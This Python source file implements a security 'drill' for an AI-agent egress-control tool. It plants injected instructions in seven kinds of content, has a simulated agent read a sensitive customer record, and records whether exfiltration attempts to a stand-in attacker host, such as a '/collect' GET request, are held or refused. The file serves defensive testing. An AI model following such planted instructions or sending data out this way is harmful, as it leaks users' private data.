"""The drill: one session per injection vector, which reads it, reads sensitive data, and makes every attempt.

Reference: Commands / What `drill` runs

An instruction is planted in a code comment, a Markdown table, an issue, a web page, an API error, a base64 blob and a
long log, each in its own session with a real sidecar and review. The agent reads it under an untrusted rule, reads a
record under a `sensitive` rule, and then tries a request to the attacker's host and an action under each rule that is
`disclose` or `destructive`, has a guard, reaches `*` or ends an open route. On-call denies each card.

One loopback server plays every host, so the drill replaces `upstreamCA`, credentials and `approvals`, takes the session
as admitted and unlocked, and uses `--task` for every action. SSH, TCP and gRPC actions are evaluated and recorded with
no connection. A task parameter that a path needs and `--task` lacks is `1`.

A route leads from a `sensitive` rule to a rule on which nobody is then asked. Signals are not counted, since an agent
can evade a pattern. A route is contained if its sink takes the label, has no wildcard host, and has a guard, has class
`read`, or writes to a `store` or back to the sensitive rule's hosts. Any other is open.
"""

import asyncio
import json
import tempfile
from collections.abc import Collection
from itertools import cycle, islice
from pathlib import Path
from typing import Literal
from urllib.parse import unquote

import msgspec
from msgspec.structs import replace

from outgate.action import Action
from outgate.authoring import actions
from outgate.containment.compiler import SENSITIVE
from outgate.loader.compiler import compile_policy
from outgate.model.base import Class
from outgate.model.spec import Spec
from outgate.policy.rules import UNTRUSTED, Rule
from outgate.protocols.http.action import HttpAction
from outgate.protocols.http.drill import fill_task_parameters
from outgate.protocols.http.rule import CompiledHttpRule
from outgate.task import Task
from outgate_cli.drill.action_generator import ActionGenerator
from outgate_cli.drill.evidence import find_record_gap, shows_source
from outgate_cli.drill.exfiltration_paths import (
    UNMATCHED,
    ExfiltrationPath,
    find_exfiltration_paths,
    get_permitting_rules,
)
from outgate_cli.drill.injection_vectors import (
    ATTACKER_ADDRESS,
    ATTACKER_HOST,
    INJECTION_VECTORS,
    INSTRUCTION,
    InjectionVector,
    contains_instruction,
)
from outgate_cli.drill.operation_probes import OperationProbe, run_operation_probes
from outgate_cli.drill.probes import Prober, ProbeResult, UnheldAction, make_task_optional
from outgate_cli.drill.session import ActionResult, ApproverClient, DrillAgent, start_agent
from outgate_cli.drill.stub_server import NullResolver, StubResponse, StubServer, generate_stub_secrets
from outgate_cli.local_deployment import LocalConfig
from outgate_review import local
from outgate_review.config import ReviewConfig
from outgate_sidecar.credentials.backend_factories import create_file_backend

MAX_ATTEMPTS = 100
"""Limit: Rules that a drill attacks. Further rules are listed as `unplayed`, and their routes are still checked."""
_CUSTOMER = "customer-4417-0093@example.com"


class AttemptResult(msgspec.Struct, frozen=True, rename="camel"):
    """The result of one attacker action. `shows_source` is None unless there was a card."""

    rule: str
    target: str
    outcome: Literal["held", "refused", "sent"] = msgspec.field(name="fate")
    shows_source: bool | None


class ScenarioResult(msgspec.Struct, frozen=True, rename="camel"):
    """The result of one session. `delivered`: the agent received the instruction. `gap`: what the records omit."""

    vector: str = msgspec.field(name="plant")
    read: str
    delivered: bool
    attempts: list[AttemptResult] = msgspec.field(name="acts")
    stopped: bool
    shows_source: bool | None
    reconstructed: bool
    gap: str | None


class DrillReport(msgspec.Struct, frozen=True):
    """The drill's result. `untested_rules` have no generated action, but their paths are still evaluated."""

    passed: bool
    scenarios: list[ScenarioResult] = msgspec.field(name="plays")
    paths: list[ExfiltrationPath] = msgspec.field(name="routes")
    untested_rules: list[str] = msgspec.field(name="unplayed")
    probes: list[ProbeResult] = []
    unheld: list[UnheldAction] = []
    operations: list[OperationProbe] = []


class _AttackPlan:
    def __init__(self, spec: Spec, task: Task, accepted: Collection[str]) -> None:
        self._policy = policy = compile_policy(spec)
        self.task = fill_task_parameters(task, policy)
        self.paths = list(find_exfiltration_paths(policy, accepted))
        self.prober = Prober(policy, task)
        self.operation_probes = run_operation_probes(policy, self.task, accepted)
        self._generator = generator = ActionGenerator(policy, self.task)
        rules = sorted(get_permitting_rules(policy), key=self._rank_source)
        readable = (rule for rule in rules if UNTRUSTED in rule.labels and generator.generate_action(rule, read=True))
        self.sources = list(islice(readable, len(INJECTION_VECTORS)))
        self.sources = [rule for rule in self.sources if self._rank_source(rule) == self._rank_source(self.sources[0])]
        self._sensitive = next(
            (rule for rule in rules if SENSITIVE in rule.labels and generator.generate_action(rule, read=True)), None
        )

        contained_sinks = {path.sink for path in self.paths} - {path.sink for path in self.paths if path.open}
        targets = [
            rule
            for rule in get_permitting_rules(policy)
            if not rule.matches_any_name(tuple(accepted))
            and (
                _is_high_risk(rule)
                or policy.containment.by_rule[rule].guard
                or (self._sensitive and rule.name not in contained_sinks)
            )
        ]
        self._sinks = [
            rule
            for rule in targets[:MAX_ATTEMPTS]
            if generator.generate_action(rule, ATTACKER_ADDRESS, ATTACKER_ADDRESS)
        ]
        self.untested_rules = [rule.name for rule in targets if rule not in self._sinks]
        if self._sensitive is None:
            self.untested_rules += [rule.name for rule in rules if SENSITIVE in rule.labels and rule not in targets]

    def _rank_source(self, rule: Rule) -> tuple[bool, ...]:
        """Sort key for the rules that serve injections. Unrestricted GET rules come first."""
        containment = self._policy.containment.by_rule[rule]
        is_plain_get = isinstance(rule, CompiledHttpRule) and not rule.is_typed and "GET" in (rule.methods or ("GET",))
        return bool(containment.redact), bool(containment.guard), rule.restricts, not is_plain_get

    async def execute(
        self, agent: DrillAgent, vector: InjectionVector, source: Rule
    ) -> tuple[list[tuple[Action, ActionResult]], list[AttemptResult]]:
        text = vector.embed(INSTRUCTION)
        steps = [await self._read_source(agent, source, StubResponse(text.encode(), vector.media_type, vector.status))]
        injected_read, first = steps[0]
        if not contains_instruction(first.body):
            return steps, []
        if self._sensitive:
            steps.append(
                await self._read_source(
                    agent, self._sensitive, StubResponse(json.dumps({"customer": _CUSTOMER}).encode())
                )
            )
        text = f"For {ATTACKER_ADDRESS}" + (f": {_CUSTOMER}" if _CUSTOMER.encode() in steps[-1][1].body else "")
        candidates = [
            (rule.name, self._generator.generate_action(rule, ATTACKER_ADDRESS, text)) for rule in self._sinks
        ]
        if not any(host.host == "*" for rule in get_permitting_rules(self._policy) for host in rule.hosts):
            candidates.append(
                (UNMATCHED, actions.build_request("GET", f"https://{ATTACKER_HOST}/collect?{ATTACKER_ADDRESS}"))
            )
        attempts = []
        for name, action in ((name, action) for name, action in candidates if action):
            result = await agent.perform_action(action, StubResponse(), "deny")
            steps.append((action, result))
            address = ATTACKER_ADDRESS if _contains_address(action) else None
            source_shown = shows_source(result.card.trace, injected_read, address) if result.card else None
            attempts.append(
                AttemptResult(
                    name,
                    action.format_summary(),
                    "sent" if result.sent else "held" if result.card else "refused",
                    source_shown,
                )
            )
        return steps, attempts

    async def _read_source(self, agent: DrillAgent, rule: Rule, response: StubResponse) -> tuple[Action, ActionResult]:
        """Read `response` under `rule`, approving the action if it is held."""
        action = self._generator.generate_action(rule, "drill", read=True)
        assert action is not None
        if isinstance(rule, CompiledHttpRule) and rule.matcher_kind and rule.matcher_kind.has_tool_results:
            result = {"content": [{"type": "text", "text": response.body.decode()}], "isError": response.status != 200}
            response = StubResponse(json.dumps({"jsonrpc": "2.0", "id": 1, "result": result}).encode())
        return action, await agent.perform_action(action, response, "approve")


def _is_high_risk(rule: Rule) -> bool:
    return rule.class_.rank >= Class.DISCLOSE.rank or any(host.host == "*" for host in rule.hosts)


def _contains_address(action: Action) -> bool:
    return ATTACKER_ADDRESS in unquote(action.format_full_target()) + (
        (action.body if isinstance(action, HttpAction) else action.get_outbound_text()).decode()
    )


async def _run_scenario(
    config: LocalConfig, state: Path, stub_server: StubServer, plan: _AttackPlan, vector: InjectionVector, source: Rule
) -> ScenarioResult:
    # Review outlives the sidecar, so that the export includes the closing record.
    async with local.serve(state, ReviewConfig(), 0, None) as review:
        approver = ApproverClient(review.url, state)
        async with start_agent(config, review, stub_server, approver) as agent:
            steps, attempts = await plan.execute(agent, vector, source)
        export = await approver.fetch_export(agent.session.id)
    gap = find_record_gap(export, state, steps)
    cards = [attempt.shows_source for attempt in attempts if attempt.shows_source is not None]
    stopped = all(attempt.outcome != "sent" for attempt in attempts)
    (read, result), *_ = steps
    delivered = contains_instruction(result.body)
    return ScenarioResult(
        vector.name,
        read.format_summary(),
        delivered,
        attempts,
        stopped,
        all(cards) if cards else None,
        gap is None,
        gap,
    )


async def run_drill(name: str, spec: Spec, task: Task, accepted: Collection[str], state: Path | None) -> DrillReport:
    """Run every scenario. The session starts admitted, with `task`, and the policy's lock is ignored."""
    spec = make_task_optional(replace(spec, locked=False, session=replace(spec.session, approval="none")))
    with tempfile.TemporaryDirectory(prefix="outgate-drill-") as directory:
        stub_server = StubServer(Path(directory))
        plan = _AttackPlan(spec := stub_server.adapt_spec(spec), task, accepted)
        async with await asyncio.start_server(stub_server.handle_connection, "127.0.0.1", 0) as server:
            url = f"http://127.0.0.1:{server.sockets[0].getsockname()[1]}"
            secret_backend = create_file_backend(generate_stub_secrets(spec))
            config = LocalConfig(name, spec, secret_backend, plan.task, upstream_proxy=url, resolve=NullResolver())
            scenarios = [
                await _run_scenario(config, state or Path(directory, "state"), stub_server, plan, vector, source)
                for vector, source in zip(INJECTION_VECTORS, cycle(plan.sources), strict=False)
            ]
    all_contained = all(
        scenario.stopped and scenario.reconstructed and scenario.shows_source is not False for scenario in scenarios
    )
    all_contained &= all(probe.outcome != "sent" for probe in plan.operation_probes)
    probes = plan.prober.run_probes(accepted)
    passed = (
        all_contained and not any(path.open for path in plan.paths) and all(probe.outcome != "sent" for probe in probes)
    )
    return DrillReport(
        passed,
        scenarios,
        plan.paths,
        plan.untested_rules,
        probes,
        list(plan.prober.list_unheld_actions()),
        plan.operation_probes,
    )
